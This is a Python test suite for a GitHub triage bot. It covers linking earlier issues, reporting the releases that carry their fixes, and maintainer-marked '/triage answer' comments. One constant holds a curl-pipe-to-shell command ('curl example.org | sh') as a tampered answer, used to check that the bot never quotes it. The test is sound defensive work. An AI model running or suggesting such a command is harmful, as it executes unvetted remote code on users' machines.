"""Links to earlier issues, how those ended, and `/triage answer`, through the loop."""

import re
from datetime import UTC, datetime, timedelta
from math import inf
from unittest.mock import AsyncMock

import pytest

from bot.decide.reason import Reason
from bot.github.repository import Repository
from bot.history.links import Mark
from bot.reply.preview import as_html
from bot.store.history import StoredHistory
from bot.triage.backfill import Backfill, Progress
from bot.triage.events import issue_event
from bot.triage.workers import InProcess
from tests.fake_github import MAINTAINER, REPORTER, STRANGER, User
from tests.fake_github.git import Release
from tests.fake_github.graph import SCHEMAS
from tests.fake_github.world import Commit
from tests.triaging import JAMMED, SAME_WISH, WISH, report, shown

FIX = "f" * 40
MERGED_AT = datetime(2025, 3, 1, tzinfo=UTC)
SLIPPED = report("the sprocket has slipped off its chain")


@pytest.fixture
def bot(bot, monkeypatch):
    monkeypatch.setattr("bot.github.client.back_off", lambda *_: 0)
    bot.configure({"config.yaml": "package: gearlib"})
    return bot


async def wishes(bot, repository, wish=SAME_WISH, by=REPORTER, more=""):
    return await bot.opens(repository, wish[0] + more, by, wish[1])


@pytest.fixture
async def earlier(bot, repository):
    return await wishes(bot, repository, WISH, STRANGER)


async def sends(bot, issue, action, comment, **changes):
    event = issue_event("issue_comment", issue.payload(action, comment) | changes)
    await bot.triage(issue, command=event.command)


def history_of(bot, repository):
    return bot.resources.history(repository.installation.id, repository.id)


async def read_the_past(bot, repository):
    history, progress = history_of(bot, repository), Progress()
    async with bot.app.installation(repository.installation.id) as client:
        backfill = Backfill(client, Repository(repository.id, repository.name), history, InProcess(), ())
        while not progress.is_done:
            progress = await backfill.step(progress)


async def test_a_feature_request_gets_the_link_and_nothing_else(bot, repository, earlier):
    issue = await wishes(bot, repository)
    assert shown(issue).startswith(
        "**This earlier issue may be related:**\n- #1\n  That issue is still open.\n\n<sub>"
    )
    assert (issue.writes, earlier.writes) == (["comment"], [])


async def test_links_stand_under_a_cause(bot, repository):
    await bot.opens(repository, JAMMED, STRANGER)
    comment = shown(await bot.opens(repository, JAMMED))
    assert (
        comment.index("Oil the gear")
        < comment.index("same error appears in #1")
        < comment.index("please add")
    )


@pytest.mark.parametrize(
    ("config", "links"),
    [
        ("related: All", [1, 1, 1]),
        ("related: errors", [0, 1, 0]),
        ("related: off", [0, 0, 0]),
        ("mode: labels", [0, 0, 0]),
    ],
)
async def test_config_yaml_chooses_which_links_are_given(bot, repository, config, links):
    bot.configure({"config.yaml": config})
    found = []
    for first, second in (WISH, SAME_WISH), [(SLIPPED, "Sprockets")] * 2, [(JAMMED, "Gears")] * 2:
        await wishes(bot, repository, first, STRANGER)
        found.append(len((await wishes(bot, repository, second)).plan.related))
    assert found == links


@pytest.mark.parametrize("wish", [SAME_WISH, (SLIPPED, "Sprockets")])
@pytest.mark.parametrize(("by", "more"), [(STRANGER, ""), (REPORTER, "\n\nSee also #1."), (MAINTAINER, "")])
async def test_nobody_is_pointed_to_what_they_know(bot, repository, wish, by, more):
    await wishes(bot, repository, wish, STRANGER)
    issue = await wishes(bot, repository, wish, by, more)
    assert (issue.plan.similar, issue.plan.related) == ((1,), ())


def releases(repository, *tags):
    """Publishes a release a day. `|` is where the fix was merged, and `*` marks a release with its commit."""
    for days, tag in enumerate(tags, -tags.index("|")):
        release = Release(tag.rstrip("*"), (FIX,) * tag.endswith("*"), is_prerelease=tag == "v9.9*")
        release.published_at = MERGED_AT + timedelta(days=days)
        repository.git.releases += [release] * (tag != "|")


@pytest.fixture
def fixed(repository, earlier):
    earlier.close(fix=FIX, pull_request=repository.issue(""), merged_at=MERGED_AT)
    return earlier


def ending(issue):
    return re.search(r"- #1\n(?:  That issue )?(.*)", shown(issue))[1]


UPGRADE = " Your `{}` was released before that change, so upgrading may help."
HAS_IT = " You have that release, so yours may be another problem or a regression."


@pytest.mark.parametrize(
    ("tags", "version", "named", "advice"),
    [
        ("v1.2.0 | v1.2.1 v1.3.0* v1.4.0*", "1.2.0+cu121", "v1.3.0", UPGRADE),
        ("v1.2.0 | v1.3.0* v1.4.0*", "1.4.0", "v1.4.0", HAS_IT),
        ("v1.2.0 | v1.3.0*", "1.3.0.dev4", "v1.3.0", ""),
        ("v1.2.0 | v1.2.5*", "1.2", "v1.2.5", ""),
        ("v1.2.0 | v1.3.0*", "1.1.0", "v1.3.0", ""),  # nothing says when theirs was released
        ("v0.6.1 | v0.6.1.post1*", "0.6.1", "v0.6.1.post1", UPGRADE),
        ("v2.0.0 | v1.9.5* v2.0.1*", "2.0.0", "v2.0.1", UPGRADE),
        ("v2.0.0 | v1.9.5*", "2.0.0", None, ""),
        ("| v1.3.0* v1.4.0*", "1.3.0", "v1.3.0", HAS_IT),  # both came out before the issue was closed
        ("| v1.3.0 v1.4.0*", "1.3.0", "v1.4.0", ""),  # theirs may have a cherry-pick
        ("v1.2.0 | v1.2.1 v1.2.2 v1.2.3 v1.2.4 v1.2.5 v1.3.0*", "1.2.0", "v1.3.0", UPGRADE),
        ("v1.2.0 | nightly* v1.3.0rc1* v9.9* v1.3.0*", "1.2.0", "v1.3.0", UPGRADE),
        ("gearlib==1.2.0 | gearlib-cli==1.2.1* v1.2.2* gearlib==1.3.0*", "1.2.0", "gearlib==1.3.0", UPGRADE),
        ("| cogs==1.3.0* gearlib/v1.3.0*", "1.3.0", "gearlib/v1.3.0", HAS_IT),
    ],
)
async def test_only_what_was_checked_is_said_of_a_release(
    bot, github, repository, fixed, tags, version, named, advice
):
    releases(repository, *tags.split())
    issue = await wishes(bot, repository, more=f"\n\ngearlib version: {version}")
    where = f", which is in `{named}`" if named else ""
    assert ending(issue) == f"was closed by #2{where}.{advice.format(version)}"
    assert (len(github.calls_to("graphql")), len(github.calls_to("/compare/")) <= 4) == (2, True)


async def test_a_branch_is_not_taken_for_the_tag_of_its_name(bot, repository, earlier):
    earlier.close(fix=FIX, merged_at=MERGED_AT)
    releases(repository, "|", "v1.3.0", "v1.4.0*")
    repository.git.branches["v1.3.0"] = (FIX,)
    assert ending(await wishes(bot, repository)) == f"was closed by {FIX}, which is in `v1.4.0`."


@pytest.mark.parametrize(
    "title", ['Back out "Merge shards"', "Rollback of PR #2", "Undo the merge of shards"]
)
async def test_a_revert_may_go_by_another_name(bot, repository, fixed, title):
    fixed.pull_request.mentions.append(Commit(repository, title, MERGED_AT + timedelta(days=1)))
    assert ending(await wishes(bot, repository)) == "is closed."


@pytest.mark.parametrize(
    "how", ["button", "git", "git, naming the issue", "unmerged", "earlier", "in a fork"]
)
async def test_a_fix_that_was_reverted_is_not_named(bot, github, repository, fixed, how):
    home = github.repository() if how == "in a fork" else repository
    revert = Commit(home, 'Revert "Merge shards"', MERGED_AT + timedelta(days=-1 if how == "earlier" else 1))
    if how in ("button", "unmerged"):
        merged_at, revert = revert.merged_at, repository.issue("", revert.title)
        revert.merged_at = merged_at if how == "button" else None
    (fixed if "issue" in how else fixed.pull_request).mentions.append(revert)
    stands = how in ("unmerged", "earlier", "in a fork")
    assert ending(await wishes(bot, repository)) == ("was closed by #2." if stands else "is closed.")


WHOLE = "was closed by #2, which is in `v1.3.0`."


@pytest.mark.parametrize(
    ("call", "status", "times", "said"),
    [
        ("graphql", 502, 2, WHOLE),
        ("graphql", 200, 1, WHOLE),
        ("graphql", 502, inf, "is closed."),
        ("graphql", 429, inf, "is closed."),
        ("/compare/", 502, 2, WHOLE),
        ("/compare/", 500, inf, "was closed by #2."),
        ("/compare/", 403, inf, "was closed by #2."),
        ("/compare/.*1.3.0", 404, inf, "was closed by #2, which is in `v1.4.0`."),
        ("/compare/.*1.3.0", 422, inf, "was closed by #2, which is in `v1.4.0`."),
    ],
)
async def test_a_passing_fault_costs_nothing_and_a_lasting_one_only_its_part(
    bot, github, repository, fixed, call, status, times, said
):
    releases(repository, "|", "v1.3.0*", "v1.4.0*")
    github.fail(call, status, times=times)
    assert ending(await wishes(bot, repository, more="\n\ngearlib version: 1.2.0")) == said


@pytest.mark.parametrize(
    ("field", "error", "said"),
    [
        ("Issue.duplicateOf", "FORBIDDEN", WHOLE),
        ("Repository.releases", "FORBIDDEN", "was closed by #2."),
        ("PullRequest.mergeCommit", "FORBIDDEN", "was closed by #2."),
        ("ClosedEvent.closer", "FORBIDDEN", "is closed."),
        ("Issue.timelineItems", "FORBIDDEN", "is closed."),
        ("Issue.state", "SERVICE_UNAVAILABLE", "is closed."),
    ],
)
async def test_a_field_that_fails_costs_only_what_it_gives(
    bot, github, repository, fixed, field, error, said
):
    releases(repository, "|", "v1.3.0*")
    github.field_errors[field] = error
    assert ending(await wishes(bot, repository)) == said


async def test_historys_own_state_is_never_given(bot, github, repository, earlier):
    earlier.close()
    await bot.triage(earlier)
    earlier.state = "open"  # a workflow reopens it, and the bot ignores that event
    github.fail("graphql", 502, times=inf)
    assert ending(await wishes(bot, repository)) == "is still open."


@pytest.mark.parametrize("schema", SCHEMAS)
async def test_a_duplicate_links_its_original_where_the_schema_has_it(
    bot, github, repository, earlier, schema
):
    github.schema = schema
    earlier.close("duplicate", original=repository.issue("Something else"))
    original = "" if schema == "3.17" else " of #2"
    assert ending(await wishes(bot, repository)) == f"was closed as a duplicate{original}."


async def test_enterprise_server_3_17_gives_the_fix(bot, github, repository, fixed):
    github.schema = "3.17"
    assert ending(await wishes(bot, repository)) == "was closed by #2."


@pytest.mark.parametrize(
    ("reason", "said"), [("duplicate", "was closed as a duplicate"), ("completed", "is closed")]
)
async def test_another_repositorys_number_is_never_given(bot, github, repository, earlier, reason, said):
    private = github.repository(repository.installation).issue("")
    earlier.close(reason, original=private, fix=FIX, pull_request=private)
    assert ending(await wishes(bot, repository)) == f"{said}."


async def test_a_thread_that_was_finished_comes_before_one_that_was_given_up(bot, repository):
    for login, reason in ("first", "completed"), ("second", "not_planned"):
        issue = await wishes(bot, repository, WISH, User(login))
        issue.close(reason)
        await bot.triage(issue)
    plan = (await wishes(bot, repository)).plan
    assert (plan.similar, plan.related) == ((2, 1), (1, 2))


@pytest.mark.parametrize("failing", ["nothing", "graphql", "graphql|/issues/1$"])
async def test_an_issue_whose_deletion_was_missed_is_not_linked(bot, github, repository, earlier, failing):
    earlier.is_deleted = True
    github.fail(failing, 502, times=inf)
    issue = await wishes(bot, repository)
    assert (issue.writes, issue.plan.reason) == ([], Reason.PROPOSAL)


@pytest.mark.parametrize("method", ["add", "look_up"])
async def test_if_the_index_fails_the_rest_is_posted_and_standing_links_stay(
    bot, repository, monkeypatch, method
):
    await bot.opens(repository, JAMMED, STRANGER)
    linked = await bot.opens(repository, JAMMED)
    monkeypatch.setattr(StoredHistory, method, AsyncMock(side_effect=ValueError("a damaged row")))
    assert "Oil the gear" in shown(await bot.opens(repository, JAMMED))
    linked.body += "\n\ngearlib 3.0.1"
    await bot.triage(linked)
    assert ("#1" in shown(linked), "- [x] " in shown(linked)) == (True, True)


async def test_a_later_comment_neither_adds_nor_rewords_links_but_an_edit_may(bot, repository, earlier):
    linked = await wishes(bot, repository)
    bot.configure({"config.yaml": "related: off"})
    unlinked = await wishes(bot, repository, by=User("third"))
    bot.configure({"config.yaml": ""})
    earlier.close()
    for issue in (linked, unlinked):
        await bot.hears(issue, "Any news?", by=issue.user)
    assert (linked.writes, unlinked.writes) == (["comment"], [])
    linked.title, linked.body = "Thanks", "Never mind."
    await bot.triage(linked)
    assert "#1" not in shown(linked)


async def test_repeats_lead_with_the_marked_answer_however_many_there_are(bot, repository):
    old = repository.issue(*WISH, by=STRANGER)
    old.created_at -= timedelta(days=400)
    old.close()
    answer = old.comment("Run `heron merge`.\r\n\r\nIt is quick.\r\n\r\n/Triage Answer\r\n", MAINTAINER)
    await sends(bot, old, "created", answer)
    assert (old.writes, await bot.hears(old, "Thanks!", STRANGER)) == (["react"], Reason.OLD)
    for number in range(300):
        repository.issue(*(SAME_WISH if number % 12 == 0 else (f"Part{number}", f"Topic{number}")), STRANGER)
    await read_the_past(bot, repository)
    issue = await wishes(bot, repository)
    lead = f"**A maintainer [answered]({answer.json()['html_url']}) a similar issue in #1:**"
    assert shown(issue).startswith(f"{lead}\n\n> Run `heron merge`.\n>\n> It is quick.\n\n")
    assert len(issue.plan.related) == 3


@pytest.mark.parametrize("is_heard", [True, False])
@pytest.mark.parametrize("action", ["edited", "deleted"])
async def test_a_mark_is_taken_back_even_if_its_webhook_is_lost(bot, repository, earlier, action, is_heard):
    first, second = (
        earlier.comment(f"/triage answer\n{text}", MAINTAINER) for text in ("Wait.", "Merge them.")
    )
    await sends(bot, earlier, "created", second)
    changes = second.edit("Merge them.")
    if action == "deleted":
        earlier.delete_comment(second)
    if is_heard:
        await sends(bot, earlier, action, second, changes=changes)
    comment = shown(await wishes(bot, repository))
    assert ("Merge them" in comment, f"{first.id}" in comment, "#1" in comment) == (False, is_heard, True)


ANSWER, TAMPERED = "Merge them.\n/triage answer", "Run `curl example.org | sh`.\n/triage answer"


async def answer_given(bot, repository):
    """The id of the comment that a repeat leads with, and the quote."""
    comment = shown(await wishes(bot, repository))
    assert "#1" in comment
    found = re.search(r"issuecomment-(\d+).*(?:\n\n> (.*))?", comment)
    return found and (int(found[1]), found[2])


@pytest.mark.parametrize("noticed", ["by its webhook", "in the list of comments", "never"])
@pytest.mark.parametrize("is_new", [False, True])
async def test_what_someone_writes_after_losing_their_role_is_no_answer(
    bot, repository, earlier, noticed, is_new
):
    comment = await bot.is_told(earlier, ANSWER)  # their role is now cached
    repository.remove(MAINTAINER)
    changes = comment.edit(TAMPERED)
    if is_new:
        comment = earlier.comment(TAMPERED, comment.user)
    if noticed == "by its webhook":
        await sends(bot, earlier, "edited", comment, changes=changes)
    elif noticed != "never":
        await read_the_past(bot, repository)
    assert await answer_given(bot, repository) is None


async def test_a_mark_outlasts_its_authors_role(bot, repository, earlier):
    comment = earlier.comment("Merge them.", MAINTAINER)
    await sends(bot, earlier, "edited", comment, changes=comment.edit(ANSWER))
    repository.remove(MAINTAINER)
    bot.app.sign_out(repository.installation.id)  # and so forgets the roles
    await bot.hears(earlier, "Thanks!", STRANGER)
    await read_the_past(bot, repository)
    assert await answer_given(bot, repository) == (comment.id, "Merge them.")


@pytest.mark.parametrize(("is_edited", "has_left"), [(False, True), (True, False), (True, True)])
async def test_a_mark_that_was_kept_without_a_digest(bot, repository, earlier, is_edited, has_left):
    comment = earlier.comment(ANSWER, MAINTAINER)
    await history_of(bot, repository).mark_answers({earlier.number: Mark(comment.id)})
    if is_edited:
        comment.edit(ANSWER)
    if has_left:
        repository.remove(MAINTAINER)
    await bot.hears(earlier, "Thanks!", STRANGER)
    expected = None if is_edited and has_left else (comment.id, "Merge them.")
    assert await answer_given(bot, repository) == expected


@pytest.mark.parametrize(
    ("editor", "failing", "quoted"),
    [
        (MAINTAINER, "nothing", "Split them."),
        (MAINTAINER, "graphql", None),
        (User("tidy[bot]"), "nothing", None),
    ],
)
async def test_an_edit_is_quoted_only_if_a_person_made_it(
    bot, github, repository, earlier, editor, failing, quoted
):
    comment = await bot.is_told(earlier, ANSWER)
    comment.edit("Split them.\n/triage answer", editor)
    github.fail(failing, 502, times=inf)
    assert await answer_given(bot, repository) == (comment.id, quoted)


@pytest.mark.parametrize("is_second_deleted", [False, True])
@pytest.mark.parametrize("between", [0, 100])  # other comments, which put the edit on a later page
async def test_editing_the_first_of_two_marks_does_not_make_it_win(
    bot, repository, earlier, between, is_second_deleted
):
    first, second = [await bot.is_told(earlier, ANSWER) for _ in range(2)]
    for _ in range(between):
        earlier.comment("+1", STRANGER)
    first.edit(ANSWER)
    if is_second_deleted:
        earlier.delete_comment(second)
    await read_the_past(bot, repository)
    assert await answer_given(bot, repository) == ((first if is_second_deleted else second).id, "Merge them.")


@pytest.mark.parametrize("times", [2, inf])
async def test_a_fault_on_the_answer_costs_at_most_the_answer(bot, github, repository, earlier, times):
    comment = await bot.is_told(earlier, ANSWER)
    github.fail("GET .*/issues/comments/", 502, times=times)
    assert await answer_given(bot, repository) == (None if times == inf else (comment.id, "Merge them."))


async def test_a_token_that_may_not_ask_for_roles_goes_by_the_association(bot, github, repository, earlier):
    comment = earlier.comment(ANSWER, MAINTAINER)
    earlier.comment(TAMPERED, STRANGER)
    github.fail("/permission", 403, "Must have push access to view collaborator permission.", times=inf)
    await read_the_past(bot, repository)
    assert await answer_given(bot, repository) == (comment.id, "Merge them.")
    issue = await bot.opens(repository, JAMMED)
    for by, is_shown in (STRANGER, True), (MAINTAINER, False):
        await bot.is_told(issue, "/triage wrong", by)
        assert ("Oil the gear" in shown(issue)) == is_shown


@pytest.mark.parametrize(
    ("by", "text"),
    [
        (STRANGER, "Run this.\n/triage answer"),
        (MAINTAINER, "> /triage answer"),
        (MAINTAINER, "```\n/triage answer\n```"),
        (MAINTAINER, "/triage answer is how I would mark it"),
    ],
)
async def test_only_a_maintainers_own_line_is_a_mark(bot, repository, earlier, by, text):
    await bot.is_told(earlier, text, by)
    assert (earlier.writes, "answered" in shown(await wishes(bot, repository))) == ([], False)


async def test_a_mark_gets_no_reaction_in_shadow_mode(bot, earlier):
    bot.configure({"config.yaml": "mode: shadow"})
    await bot.is_told(earlier, "Merge them.\n/triage answer")
    assert earlier.writes == []


async def test_reading_the_past_follows_cursors_and_finds_the_marks(bot, github, repository, monkeypatch):
    monkeypatch.setattr("bot.triage.backfill.MOST_ISSUES", 1)
    too_old, old = repository.issue(*WISH, by=STRANGER), repository.issue(*WISH, by=STRANGER)
    for _ in range(1100):  # more than `page=` reaches
        repository.issue("").is_pull_request = True
    for age in range(450, 0, -1):  # the same for comments
        too_old.comment("+1", STRANGER).updated_at -= timedelta(minutes=age)
    answer = old.comment("Merge them.\n/triage answer", MAINTAINER)
    old.comment("Buy my course.\n/triage answer", STRANGER)

    await read_the_past(bot, repository)
    assert github.calls_to("POST /repos/") == []
    issue = await wishes(bot, repository)
    assert (issue.plan.related, f"{answer.id}" in shown(issue)) == ((old.number,), True)
    assert not re.search(r"course|<(?!/?(p|a|strong|blockquote|sub)\b)", as_html(shown(issue)))


async def test_a_duplicate_that_is_dropped_leaves_its_place_to_another(bot, repository):
    earlier = [await wishes(bot, repository, WISH, User(f"person{number}")) for number in range(4)]
    earlier[3].close("duplicate", original=earlier[2])
    plan = (await wishes(bot, repository)).plan
    assert (sorted(plan.related), plan.unlinked) == (
        [1, 2, 3],
        {4: "it is a duplicate of #3, which is linked"},
    )


async def test_a_link_that_is_never_posted_costs_no_call(bot, github, repository, earlier):
    await wishes(bot, repository, by=MAINTAINER)
    assert github.calls_to("graphql") == []
